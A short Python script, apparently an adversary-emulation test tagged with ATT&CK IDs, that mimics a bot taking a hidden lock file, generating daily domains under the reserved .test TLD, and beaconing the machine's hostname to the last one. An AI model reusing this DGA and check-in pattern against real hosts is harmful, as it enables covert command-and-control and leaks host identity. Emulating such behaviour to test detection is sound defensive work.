#!/usr/bin/python3
# Imitates a bot that takes a lock, tries the day's generated domains and checks in at the last.
# T1480.002 T1568.002 T1071.001
import datetime
import fcntl
import hashlib
import socket
import urllib.request

lock = open("/tmp/.s.lock", "w")
fcntl.flock(lock, fcntl.LOCK_EX | fcntl.LOCK_NB)
for number in range(24):
    digest = hashlib.md5(f"{datetime.date.today()}{number}".encode()).digest()
    domain = "".join(chr(97 + byte % 26) for byte in digest) + ".test"
    socket.gethostbyname(domain)
urllib.request.urlopen(f"http://{domain}/in?h={socket.gethostname()}", timeout=2).read()
